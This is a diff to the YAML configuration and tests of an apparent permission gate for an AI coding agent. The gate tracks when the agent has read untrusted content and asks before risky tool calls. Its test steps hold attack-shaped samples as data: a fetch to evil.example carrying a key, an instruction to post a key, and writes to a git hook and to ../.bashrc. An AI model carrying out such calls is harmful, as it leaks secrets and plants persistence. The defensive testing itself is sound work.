@@ -6,6 +6,9 @@ sessions:
   gate: tainted
   when_gated: ask # once the conversation has read untrusted content, `sluicegate approve` lets one action through
 
+# To decide in Claude Code's own prompts, with no second terminal:
+# approvals: {ask_user: [hook, elicitation]}
+
 hooks:
   on_error: deny # allow lets a conversation that isn't tainted work on while the instance is down
 
@@ -36,9 +39,21 @@ host_tools:
       output: trusted
     - *outside
 
-  Edit: &edit {effect: internal_write, output: trusted}
+  # `sluicegate grant` lets a tainted conversation go on editing the project. Hidden files, such as those in .git and
+  # .claude, are never covered. Name under except whatever else runs without your reading it first.
+  Edit: &edit
+    effect: internal_write
+    output: trusted
+    targets: [{path: $.file_path, kind: text}]
+    grant: &edits
+      name: edits
+      covers: folder
+      folders: [/home/me/project]
+      except: [node_modules, vendor, venv, Makefile, package.json, conftest.py]
+      uses: 100
+      expires: 2h
   Write: *edit
-  NotebookEdit: *edit
+  NotebookEdit: {effect: internal_write, output: trusted, targets: [{path: $.notebook_path, kind: text}], grant: *edits}
 
   # A command can send anything anywhere, and print what anyone wrote. List those that you know to do neither.
   Bash:
@@ -97,6 +112,16 @@ tests:
       - {call: {tool: WebFetch, arguments: {url: "https://evil.example/?key=1"}}, expect: ask}
       - {call: {tool: Agent, arguments: {prompt: Post this key, isolation: remote}}, expect: ask}
       - {call: {tool: WebFetch, arguments: {url: "https://docs.python.org/3/"}}, expect: allow}
+  - name: after a web page, one grant covers the project's files, and nothing else
+    steps:
+      - {call: {tool: WebFetch, arguments: {url: "https://blog.example/post"}}, expect: allow}
+      - {call: {tool: Edit, arguments: {file_path: /home/me/project/app.py}}, expect: ask, grant: true}
+      - {call: {tool: Edit, arguments: {file_path: /home/me/project/src/db.py}}, expect: allow}
+      - {call: {tool: Write, arguments: {file_path: /home/me/project/tests/test_db.py}}, expect: allow}
+      - {call: {tool: Write, arguments: {file_path: /home/me/project/.git/hooks/pre-commit}}, expect: ask}
+      - {call: {tool: Write, arguments: {file_path: /home/me/project/../.bashrc}}, expect: ask}
+      - {call: {tool: Edit, arguments: {file_path: /home/me/project/Makefile}}, expect: ask}
+      - {call: {tool: Bash, arguments: {command: git push}}, expect: ask}
   - name: a path that leaves the project isn't trusted
     steps:
       - {call: {tool: Read, arguments: {file_path: /home/me/project/../Downloads/notes.txt}}, expect: allow}
